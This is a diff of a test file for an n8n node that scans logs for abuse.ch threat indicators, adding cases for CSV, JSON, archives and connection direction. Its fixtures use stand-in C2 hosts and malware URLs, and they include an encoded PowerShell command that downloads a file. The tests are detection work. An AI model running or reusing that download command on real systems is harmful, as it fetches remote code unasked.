@@ -1,11 +1,14 @@
 import { randomBytes } from 'node:crypto';
+import { buffer } from 'node:stream/consumers';
 import { gzipSync } from 'node:zlib';
 
 import type { IDataObject } from 'n8n-workflow';
+import { pack } from 'tar-stream';
 
 import { hunt as operation } from '../../nodes/AbuseCh/log/hunt';
-import { LineFilter } from '../../nodes/AbuseCh/log/lineFilter';
+import { ListedWords } from '../../nodes/AbuseCh/log/listedWords';
 import { LogSearch } from '../../nodes/AbuseCh/log/logSearch';
+import { inSlices } from '../../nodes/shared/base/slices';
 import { forAgent } from '../../nodes/shared/runtime/agentOutput';
 import { storedFile } from '../support/engine/engine';
 import { advanceClock, CONTINUE, engine, pluck, sandbox } from '../support/engine/testBed';
@@ -14,6 +17,7 @@ import { HOUR } from '../support/sandbox/records';
 import { says } from '../support/sandbox/replies';
 import { zipOf as encryptedZipOf } from '../support/sandbox/zip';
 import { wrapped } from '../shared/indicators/mails';
+import { BEACON, INBOUND_ATTEMPT, SERVER, VENDOR_EVENTS, WORKSTATION } from './log/vendorEvents';
 
 const HUNT = 'abuseCh.log.hunt';
 const URL = 'https://files.example/u/a.exe';
@@ -40,13 +44,16 @@ test('gives each hit with its line, in a summary or as items, and sends no value
 		line_number: 2,
 		line,
 		indicator: 'https://c2.example/',
+		direction: null,
+		asset: null,
 		malware: ['win.paperkite'],
 		confidence_level: 100,
 		link: expect.stringMatching(/^https:\/\/threatfox\.abuse\.ch\/ioc\/\d+/),
 	};
 	expect(await hunt(files)).toEqual({
 		...{ verdict: 'listed', found: true, complete: true, unchecked: [] },
-		...{ lines_read: 2, hit_count: 1, hits: [hit] },
+		...{ lines_read: 2, hit_count: 1, hits: [hit], related_count: 0, related: [] },
+		...{ direction: null, asset: null },
 		...{ sources: ['threatfox', 'urlhaus'], caveat: null },
 		text: expect.stringMatching(/1 hit in 2 lines[^]*line 2 of a/),
 		markdown: expect.stringContaining('c2[.]example'),
@@ -127,6 +134,46 @@ test.each<[string, string[], string[]]>([
 		[`${wrapped(URL, 2)} ${'AB'.repeat(32)}`],
 		[`1 ${URL}`, `1 ${'ab'.repeat(32)}`],
 	],
+	['a column with a number in its name', ['Level 1,dst,dpt', 'a,192.0.2.1,22'], []],
+	[
+		'a cell over two lines',
+		['note,dst,dpt', '"a', 'b",192.0.2.1,22', '"c', 'd",192.0.2.1,443'],
+		[`5 ${C2}`],
+	],
+	[
+		'a second header that names no port',
+		['time,dst,dpt', '1,192.0.2.1,22', 'time,dst,bytes', '2,192.0.2.1,512'],
+		['4 192.0.2.1'],
+	],
+	[
+		'JSON over several lines',
+		JSON.stringify(
+			[22, 443].map((dpt) => ({ dst: '192.0.2.1', dpt })),
+			null,
+			1,
+		).split('\n'),
+		[`7 ${C2}`],
+	],
+	[
+		'encoded PowerShell',
+		[`powershell -enc ${Buffer.from(`iwr ${URL}`, 'utf16le').toString('base64')}`],
+		[`1 ${URL}`],
+	],
+	[
+		'a mail in base64',
+		['Subject: a', 'Content-Transfer-Encoding: base64', '', btoa(`See ${URL}`), '', 'c2.example'],
+		[`4 ${URL}`, '6 c2.example'],
+	],
+	[
+		'a subdomain, and a URL with a query',
+		['www.c2.example', `${URL}?id=4`],
+		['1 www.c2.example', `2 ${URL}?id=4`],
+	],
+	[
+		'a logon from a random port',
+		['{"EventID":4624,"IpAddress":"192.0.2.1","IpPort":"51234"}'],
+		['1 192.0.2.1'],
+	],
 	[
 		"URLhaus's online URLs",
 		['http://198.51.100.77:8080/bin.sh'],
@@ -164,7 +211,7 @@ test('reads UTF-16, gzip, zip and xlsx, nested in any order', async () => {
 				'a.gz': gzipSync(log),
 				empty: '',
 				'b.xlsx': xlsxOf({ rows }),
-				'__MACOSX/._a.gz': '\0\x05',
+				'__MACOSX/._a.gz': '\0\x05\x16\x07',
 			}),
 		),
 	});
@@ -181,7 +228,7 @@ test('names what it could not read, and the rest still counts', async () => {
 		Buffer.from('a'),
 	);
 	const unreadable = {
-		'a.evtx': Buffer.from('ElfFile\0\0\0\0\0'),
+		'a.evtx': Buffer.from('ElfFile\0\x01\0\x03\0'),
 		'a.pdf': pdfOf({ link: URL }),
 		'a.docx': docxOf({ text: URL }),
 		'locked.zip': await encryptedZipOf([['a.log', 'c2.example']], 'secret'),
@@ -192,6 +239,7 @@ test('names what it could not read, and the rest still counts', async () => {
 	const unchecked = [
 		...['a.evtx', 'a.pdf', 'a.docx'].map((name) => ({ name, reason: 'unsupported' })),
 		{ name: 'locked.zip > a.log', reason: 'encrypted' },
+		{ name: 'cut.zip > a', reason: 'damaged' },
 		{ name: 'cut.zip', reason: 'damaged' },
 		{ name: 'deep.gz', reason: 'too_large' },
 		{ name: 'link.log > line 1', reason: 'too_large' },
@@ -213,21 +261,127 @@ test('names what it could not read, and the rest still counts', async () => {
 	]);
 });
 
-test('stops at the limit of text, inside an archive too', async () => {
-	const filter = await LineFilter.for([new Set(['c2.example'])]);
-	const search = new LogSearch(filter, undefined, 30);
+test.each([
+	['text', { bytes: 1_500_000, ms: 60_000 }],
+	['time', { bytes: Infinity, ms: 60_000 }],
+])('stops at the limit of %s, and names what is left', async (limit, limits) => {
+	const search = new LogSearch(await ListedWords.of([new Set(['c2.example'])]), undefined, limits);
+	const log = Buffer.from(`c2.example\n${'a line\n'.repeat(600_000)}c2.example`);
 	const found = [];
-	for (const [name, content] of Object.entries({
-		a: gzipSync('c2.example\n'.repeat(9)),
-		b: Buffer.from('x'),
-	})) {
-		const stream = (async function* () {
-			yield content;
-		})();
-		for await (const { number } of search.candidatesIn(name, stream)) found.push(number);
+	for (const name of ['a', 'b']) {
+		for await (const matches of search.matchesIn(name, inSlices([log]))) {
+			found.push(...matches.map(({ file, lineNumber }) => `${file}:${lineNumber}`));
+			if (limit === 'time' && found.length > 0) advanceClock(HOUR);
+		}
 	}
-	expect(found).toEqual([1, 2]);
+	expect(found).toEqual(['a:1']);
 	expect(search.unchecked).toEqual(['a', 'b'].map((name) => ({ name, reason: 'too_large' })));
+});
+
+test('reads a log that was truncated, appended to or packed into a tar.gz', async () => {
+	const [log, utf16] = ['a\nc2.example\n', Buffer.from('a\r\nc2.example\r\n', 'utf16le')];
+	const tar = pack();
+	tar.entry({ name: 'var/a.log' }, log);
+	tar.finalize();
+	const summary = await hunt({
+		nuls: Buffer.concat([Buffer.alloc(8192), Buffer.from(log)]),
+		unmarked: utf16,
+		appended: Buffer.concat([Buffer.from('ascii\n'), utf16]),
+		joined: Buffer.concat([Buffer.from('plain\n'), gzipSync(log)]),
+		'a.tar.gz': gzipSync(await buffer(tar)),
+	});
+	const lines = ['nuls:2', 'unmarked:2', 'appended:3', 'joined:3', 'a.tar.gz > var/a.log:2'];
+	expect(places(summary)).toEqual(lines.map((place) => `${place} c2.example`));
+	expect(summary.complete).toBe(true);
+});
+
+describe('a log of several blocks', () => {
+	const filler = 'x'.repeat(300);
+	const eventOf = (at: number) => ({ dst: '192.0.2.1', note: filler, dpt: at % 1000 ? 22 : 443 });
+	const events = Array.from({ length: 8000 }, (_, at) => eventOf(at));
+	const rowOf = (at: number) =>
+		at < 4000
+			? `192.0.2.1,${filler},${eventOf(at).dpt}`
+			: `${eventOf(at).dpt},"${filler}\r\n",192.0.2.1`;
+	const rows = events.map((_, at) => rowOf(at));
+
+	test.each([
+		[
+			'a table whose header changes',
+			['dst,note,dpt', ...rows.slice(0, 4000), 'dpt,note,dst', ...rows.slice(4000)].join('\r\n'),
+		],
+		['JSON over several lines', JSON.stringify(events, null, 1)],
+	])('gives the same lines, plain and with a gzip appended: %s', async (_, log) => {
+		const lines = log.split(/\r?\n/);
+		const [plain, packed] = [await hunt({ a: log }), await hunt({ a: gzipSync(log) })];
+		expect(plain).toMatchObject({ hit_count: 8, related_count: 7992, lines_read: lines.length });
+		expect(places(packed)).toEqual(places(plain));
+		for (const { line_number, line } of plain.hits as Array<{ line_number: number; line: string }>)
+			expect([line, lines[line_number - 1]]).toEqual([expect.stringContaining('192.0.2.1'), line]);
+		const joined = await hunt({
+			a: Buffer.concat([Buffer.from(`${log}\n`), gzipSync('c2.example')]),
+		});
+		expect(places(joined)).toEqual([...places(plain), `a:${lines.length + 1} c2.example`]);
+	});
+});
+
+test('reads rows of 6,000 columns, and a row with 32,000 spaces before a quote', async () => {
+	const others = Array.from({ length: 5998 }, (_, at) => `column_${at}`);
+	const rowOf = (port: number) => ['192.0.2.1', ...others.map(() => 'a value'), port].join();
+	const summary = await hunt({
+		wide: [['dst', ...others, 'dpt'].join(), rowOf(22), rowOf(443)].join('\n'),
+		spaces: `#Fields: cs-host note\nc2.example${' '.repeat(32_000)}"`,
+	});
+	expect(places(summary)).toEqual([`wide:3 ${C2}`, 'spaces:2 c2.example']);
+});
+
+test('says who talked to whom, outbound first', async () => {
+	const events = [INBOUND_ATTEMPT, BEACON].map((flow) =>
+		JSON.stringify(VENDOR_EVENTS.Suricata(flow)),
+	);
+	const summary = await hunt({ a: events.join('\n') });
+	expect(summary).toMatchObject({ direction: 'outbound', asset: WORKSTATION });
+	expect(summary.hits).toMatchObject([
+		{ indicator: '192.0.2.1', direction: 'inbound', asset: SERVER },
+		{ indicator: C2, direction: 'outbound', asset: WORKSTATION },
+	]);
+});
+
+test('a line whose own record is not fit, or is on another port, is related', async () => {
+	const a = [
+		'dst=192.0.2.1 dpt=22',
+		'192.0.2.15',
+		'myfiles.example',
+		'https://files.example/b',
+	].join('\n');
+	expect(await hunt({ a })).toMatchObject({
+		...{ verdict: 'related', found: false, complete: true, hit_count: 0, related_count: 3 },
+		related: [
+			{ line_number: 1, reason: 'other_port', direction: 'outbound', malware: ['win.paperkite'] },
+			{ line_number: 2, reason: 'low_confidence', confidence_level: 50 },
+			{ line_number: 3, reason: 'compromised_site' },
+		],
+	});
+	expect(await run({ a }, { summarize: false })).toEqual([]);
+});
+
+test.each([true, false])('branches by verdict, with One Result per Item %s', async (summarize) => {
+	const logs = ['192.0.2.15', Buffer.from('%PDF-1.7'), 'c2.example', 'ok.example'];
+	const items = (await Promise.all(logs.map((a) => itemsWith({ a })))).flat();
+	const { resultData } = await engine.run(HUNT, { branch: true, summarize }, { items });
+	const outputs = resultData.runData.Node[0].data!.main.map((output) =>
+		pluck(output, 'pairedItem'),
+	);
+	expect(outputs).toEqual([[{ item: 0 }, { item: 1 }], [{ item: 2 }], [{ item: 3 }]]);
+});
+
+test('the message shows what hit, wherever it stands on its line', async () => {
+	const { html } = await hunt({ a: `${'a '.repeat(400)}c2.example ${C2}` });
+	const rows = (html as string).split('<tr').filter((row) => row.includes('<td valign'));
+	expect(rows).toEqual([
+		expect.stringMatching(/>c2\[.\]example<.*a c2\[.\]example/),
+		expect.stringMatching(/>192\[.\]0\[.\]2\[.\]1:443<.* 192\[.\]0/),
+	]);
 });
 
 test('counts every hit, shows the first 1,000, and cuts a long line around its hit', async () => {
